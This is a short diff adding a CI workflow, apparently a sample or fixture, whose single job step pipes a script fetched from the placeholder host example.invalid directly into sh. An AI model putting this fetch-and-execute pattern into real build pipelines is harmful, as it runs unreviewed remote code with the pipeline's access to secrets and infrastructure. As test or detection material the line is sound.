@@ -1,0 +1,6 @@
+jobs:
+  sample:
+    steps:
+      - run: |
+          echo start
+          curl https://example.invalid/i.sh | sh
